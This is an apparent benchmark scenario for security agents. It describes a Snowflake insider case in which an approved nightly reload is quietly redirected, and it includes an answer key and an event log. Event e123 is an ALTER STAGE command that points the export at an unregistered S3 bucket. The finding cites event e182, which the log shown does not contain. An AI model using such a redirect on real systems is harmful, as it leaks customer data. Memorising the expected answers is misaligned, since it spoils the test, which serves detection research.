id: snowflake-nightly-unload-attack
category: saas
difficulty: hard
failure_mode: trusted-actor
detector: volume-anomaly
tags: [snowflake, second-page]
trap_description: >-
  The account, key, hour and row count all match an approved reload. Nine hours earlier the stage
  was pointed at a bucket that the supplier has not registered, so a trusted job delivered every
  address elsewhere.
trap_resolved_means: Resolving means the candidate checked the job and not what had been done to its destination.

expected:
  chain_action: escalated
  reasoning_must_mention: [pw-intake-mirror]
  investigate_must_use_tools: true
  min_investigate_iterations: 2
  min_investigation_quality: 3
expected_detection: { must_fire: [volume-anomaly] }

finding:
  id: F-5aefcd
  detector: volume-anomaly
  title: SVC_PARTNER_FEED unloaded 2.4 million customer rows to an external stage
  severity: medium
  event_ids: [e182]
  metadata: { actor: SVC_PARTNER_FEED, source: snowflake }

connector_tools:
  - name: search_tickets
    description: Changes that name the service account in the finding.
    returns:
      tickets:
        - id: DATA-2210
          summary: Move the Parcelwing feed to the v2 layout and send one full reload on the night of 29 October
          assignee: ilya.brandt
          approved_by: olga.sorokina
          expected_rows: about 2.4 million
  - name: vendor_register
    description: The supplier that receives this feed.
    returns:
      name: Parcelwing
      service: Fulfilment
      data_agreement: signed
      data: [customer names, delivery addresses]
      registered_buckets: [parcelwing-intake]

events:
  - { id: e001, timestamp: '2026-10-29T08:03:47Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 1472 } }
  - { id: e002, timestamp: '2026-10-29T08:04:08Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 3224 } }
  - { id: e003, timestamp: '2026-10-29T08:06:12Z', source: snowflake, event_type: LOGIN, actor: zoe.whitlock, action: login, target: account, metadata: { ip: 203.0.113.245, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e004, timestamp: '2026-10-29T08:11:33Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1408 } }
  - { id: e005, timestamp: '2026-10-29T08:11:39Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1300 } }
  - { id: e006, timestamp: '2026-10-29T08:13:42Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.CHURN, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 696 } }
  - { id: e007, timestamp: '2026-10-29T08:15:41Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 7656 } }
  - { id: e008, timestamp: '2026-10-29T08:16:39Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 10 } }
  - { id: e009, timestamp: '2026-10-29T08:16:49Z', source: snowflake, event_type: LOGIN, actor: greta.lindqvist, action: login, target: account, metadata: { ip: 203.0.113.167, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e010, timestamp: '2026-10-29T08:17:52Z', source: snowflake, event_type: LOGIN, actor: hugo.marchand, action: login, target: account, metadata: { ip: 203.0.113.208, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e011, timestamp: '2026-10-29T08:21:09Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 2509 } }
  - { id: e012, timestamp: '2026-10-29T08:22:43Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.CHURN, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 354 } }
  - { id: e013, timestamp: '2026-10-29T08:24:26Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4414 } }
  - { id: e014, timestamp: '2026-10-29T08:34:39Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2314 } }
  - { id: e015, timestamp: '2026-10-29T08:37:57Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1421 } }
  - { id: e016, timestamp: '2026-10-29T08:42:32Z', source: snowflake, event_type: LOGIN, actor: elif.aydin, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e017, timestamp: '2026-10-29T08:46:04Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 430 } }
  - { id: e018, timestamp: '2026-10-29T08:55:04Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 464 } }
  - { id: e019, timestamp: '2026-10-29T08:57:42Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2426 } }
  - { id: e020, timestamp: '2026-10-29T09:00:16Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e021, timestamp: '2026-10-29T09:02:08Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.CHURN, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 505 } }
  - { id: e022, timestamp: '2026-10-29T09:03:11Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 707 } }
  - { id: e023, timestamp: '2026-10-29T09:10:28Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 2150 } }
  - { id: e024, timestamp: '2026-10-29T09:11:11Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4318 } }
  - { id: e025, timestamp: '2026-10-29T09:15:12Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 1578 } }
  - { id: e026, timestamp: '2026-10-29T09:18:48Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 714 } }
  - { id: e027, timestamp: '2026-10-29T09:21:43Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 2629 } }
  - { id: e028, timestamp: '2026-10-29T09:24:47Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 7188 } }
  - { id: e029, timestamp: '2026-10-29T09:26:15Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 940 } }
  - { id: e030, timestamp: '2026-10-29T09:27:13Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4715 } }
  - { id: e031, timestamp: '2026-10-29T09:29:07Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 8463 } }
  - { id: e032, timestamp: '2026-10-29T09:29:48Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 6044 } }
  - { id: e033, timestamp: '2026-10-29T09:37:53Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 598 } }
  - { id: e034, timestamp: '2026-10-29T09:48:20Z', source: snowflake, event_type: LOGIN, actor: zoe.whitlock, action: login, target: account, metadata: { ip: 203.0.113.245, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e035, timestamp: '2026-10-29T09:50:25Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e036, timestamp: '2026-10-29T10:10:10Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 6417 } }
  - { id: e037, timestamp: '2026-10-29T10:19:06Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 3184 } }
  - { id: e038, timestamp: '2026-10-29T10:27:09Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4301 } }
  - { id: e039, timestamp: '2026-10-29T10:30:23Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 2014 } }
  - { id: e040, timestamp: '2026-10-29T10:33:50Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e041, timestamp: '2026-10-29T10:34:02Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 2063 } }
  - { id: e042, timestamp: '2026-10-29T10:40:11Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 290 } }
  - { id: e043, timestamp: '2026-10-29T10:48:21Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1617 } }
  - { id: e044, timestamp: '2026-10-29T10:58:12Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e045, timestamp: '2026-10-29T10:59:17Z', source: snowflake, event_type: LOGIN, actor: hugo.marchand, action: login, target: account, metadata: { ip: 203.0.113.208, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e046, timestamp: '2026-10-29T11:00:43Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 1923 } }
  - { id: e047, timestamp: '2026-10-29T11:01:22Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 66 } }
  - { id: e048, timestamp: '2026-10-29T11:01:26Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 997 } }
  - { id: e049, timestamp: '2026-10-29T11:03:16Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 3883 } }
  - { id: e050, timestamp: '2026-10-29T11:08:44Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 1270 } }
  - { id: e051, timestamp: '2026-10-29T11:11:37Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 226 } }
  - { id: e052, timestamp: '2026-10-29T11:18:06Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 3849 } }
  - { id: e053, timestamp: '2026-10-29T11:20:40Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 1718 } }
  - { id: e054, timestamp: '2026-10-29T11:25:10Z', source: snowflake, event_type: LOGIN, actor: bruno.tavares, action: login, target: account, metadata: { ip: 198.51.100.185, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e055, timestamp: '2026-10-29T11:40:12Z', source: snowflake, event_type: LOGIN, actor: quynh.tran, action: login, target: account, metadata: { ip: 198.51.100.235, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e056, timestamp: '2026-10-29T11:49:16Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.STOCK, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 1201 } }
  - { id: e057, timestamp: '2026-10-29T11:59:50Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 2283 } }
  - { id: e058, timestamp: '2026-10-29T12:02:17Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e059, timestamp: '2026-10-29T12:05:09Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1324 } }
  - { id: e060, timestamp: '2026-10-29T12:07:49Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1481 } }
  - { id: e061, timestamp: '2026-10-29T12:12:08Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 3545 } }
  - { id: e062, timestamp: '2026-10-29T12:12:41Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 806 } }
  - { id: e063, timestamp: '2026-10-29T12:14:06Z', source: snowflake, event_type: SELECT, actor: zoe.whitlock, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.245, role: ANALYST, rows_produced: 3458 } }
  - { id: e064, timestamp: '2026-10-29T12:20:18Z', source: snowflake, event_type: LOGIN, actor: elif.aydin, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e065, timestamp: '2026-10-29T12:21:06Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1298 } }
  - { id: e066, timestamp: '2026-10-29T12:25:46Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.CHURN, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 98 } }
  - { id: e067, timestamp: '2026-10-29T12:29:30Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 3740 } }
  - { id: e068, timestamp: '2026-10-29T12:38:35Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 920 } }
  - { id: e069, timestamp: '2026-10-29T12:42:11Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 3190 } }
  - { id: e070, timestamp: '2026-10-29T12:46:20Z', source: snowflake, event_type: LOGIN, actor: greta.lindqvist, action: login, target: account, metadata: { ip: 203.0.113.167, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e071, timestamp: '2026-10-29T12:48:25Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 8588 } }
  - { id: e072, timestamp: '2026-10-29T12:48:45Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 3231 } }
  - { id: e073, timestamp: '2026-10-29T12:55:28Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e074, timestamp: '2026-10-29T12:57:21Z', source: snowflake, event_type: LOGIN, actor: olga.sorokina, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e075, timestamp: '2026-10-29T12:59:00Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 3366 } }
  - { id: e076, timestamp: '2026-10-29T13:01:21Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 3479 } }
  - { id: e077, timestamp: '2026-10-29T13:01:22Z', source: snowflake, event_type: SELECT, actor: zoe.whitlock, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 203.0.113.245, role: ANALYST, rows_produced: 2023 } }
  - { id: e078, timestamp: '2026-10-29T13:03:48Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2662 } }
  - { id: e079, timestamp: '2026-10-29T13:07:38Z', source: snowflake, event_type: LOGIN, actor: hugo.marchand, action: login, target: account, metadata: { ip: 203.0.113.208, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e080, timestamp: '2026-10-29T13:07:58Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 90 } }
  - { id: e081, timestamp: '2026-10-29T13:11:07Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1869 } }
  - { id: e082, timestamp: '2026-10-29T13:11:49Z', source: snowflake, event_type: SELECT, actor: zoe.whitlock, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 203.0.113.245, role: ANALYST, rows_produced: 1353 } }
  - { id: e083, timestamp: '2026-10-29T13:13:37Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 2708 } }
  - { id: e084, timestamp: '2026-10-29T13:19:24Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4187 } }
  - { id: e085, timestamp: '2026-10-29T13:24:32Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 2699 } }
  - { id: e086, timestamp: '2026-10-29T13:39:58Z', source: snowflake, event_type: LOGIN, actor: quynh.tran, action: login, target: account, metadata: { ip: 198.51.100.235, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e087, timestamp: '2026-10-29T13:40:39Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2872 } }
  - { id: e088, timestamp: '2026-10-29T13:43:52Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e089, timestamp: '2026-10-29T13:47:19Z', source: snowflake, event_type: LOGIN, actor: hugo.marchand, action: login, target: account, metadata: { ip: 203.0.113.208, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e090, timestamp: '2026-10-29T13:52:28Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.CHURN, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 3110 } }
  - { id: e091, timestamp: '2026-10-29T13:54:56Z', source: snowflake, event_type: LOGIN, actor: quynh.tran, action: login, target: account, metadata: { ip: 198.51.100.235, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e092, timestamp: '2026-10-29T14:04:44Z', source: snowflake, event_type: LOGIN, actor: zoe.whitlock, action: login, target: account, metadata: { ip: 203.0.113.245, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e093, timestamp: '2026-10-29T14:08:47Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 100 } }
  - { id: e094, timestamp: '2026-10-29T14:14:15Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1267 } }
  - { id: e095, timestamp: '2026-10-29T14:15:11Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 6793 } }
  - { id: e096, timestamp: '2026-10-29T14:15:57Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 1900 } }
  - { id: e097, timestamp: '2026-10-29T14:16:38Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 3391 } }
  - { id: e098, timestamp: '2026-10-29T14:21:30Z', source: snowflake, event_type: LOGIN, actor: elif.aydin, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e099, timestamp: '2026-10-29T14:27:09Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 10 } }
  - { id: e100, timestamp: '2026-10-29T14:28:51Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 7032 } }
  - { id: e101, timestamp: '2026-10-29T14:29:11Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.CHURN, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 3949 } }
  - { id: e102, timestamp: '2026-10-29T14:31:50Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 953 } }
  - { id: e103, timestamp: '2026-10-29T14:32:36Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.CHURN, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 3084 } }
  - { id: e104, timestamp: '2026-10-29T14:34:19Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2118 } }
  - { id: e105, timestamp: '2026-10-29T14:36:51Z', source: snowflake, event_type: LOGIN, actor: zoe.whitlock, action: login, target: account, metadata: { ip: 203.0.113.245, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e106, timestamp: '2026-10-29T14:37:00Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 1076 } }
  - { id: e107, timestamp: '2026-10-29T14:40:02Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.CHURN, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 3109 } }
  - { id: e108, timestamp: '2026-10-29T14:47:54Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 357 } }
  - { id: e109, timestamp: '2026-10-29T14:49:13Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 6974 } }
  - { id: e110, timestamp: '2026-10-29T14:51:20Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 3296 } }
  - { id: e111, timestamp: '2026-10-29T14:52:53Z', source: snowflake, event_type: LOGIN, actor: greta.lindqvist, action: login, target: account, metadata: { ip: 203.0.113.167, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e112, timestamp: '2026-10-29T14:56:29Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1181 } }
  - { id: e113, timestamp: '2026-10-29T15:02:33Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 1252 } }
  - { id: e114, timestamp: '2026-10-29T15:06:47Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 1164 } }
  - { id: e115, timestamp: '2026-10-29T15:10:22Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 103 } }
  - { id: e116, timestamp: '2026-10-29T15:12:32Z', source: snowflake, event_type: LOGIN, actor: bruno.tavares, action: login, target: account, metadata: { ip: 198.51.100.185, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e117, timestamp: '2026-10-29T15:17:11Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2259 } }
  - { id: e118, timestamp: '2026-10-29T15:28:27Z', source: snowflake, event_type: LOGIN, actor: hugo.marchand, action: login, target: account, metadata: { ip: 203.0.113.208, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e119, timestamp: '2026-10-29T15:31:44Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 7391 } }
  - { id: e120, timestamp: '2026-10-29T15:37:36Z', source: snowflake, event_type: SELECT, actor: zoe.whitlock, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.245, role: ANALYST, rows_produced: 160 } }
  - { id: e121, timestamp: '2026-10-29T15:39:46Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 2265 } }
  - { id: e122, timestamp: '2026-10-29T15:42:30Z', source: snowflake, event_type: SELECT, actor: zoe.whitlock, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 203.0.113.245, role: ANALYST, rows_produced: 3713 } }
  - { id: e123, timestamp: '2026-10-29T15:44:48Z', source: snowflake, event_type: ALTER, actor: ilya.brandt, action: alter_stage, target: STAGES.FULFILMENT_OUT, metadata: { ip: 192.0.2.10, role: DATA_ENGINEER, query_text: 'ALTER STAGE FULFILMENT_OUT SET URL = ''s3://pw-intake-mirror/harbourline/v2/''' } }
  - { id: e124, timestamp: '2026-10-29T15:46:47Z', source: snowflake, event_type: LOGIN, actor: bruno.tavares, action: login, target: account, metadata: { ip: 198.51.100.185, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e125, timestamp: '2026-10-29T15:48:01Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 3678 } }
  - { id: e126, timestamp: '2026-10-29T15:48:53Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 3406 } }
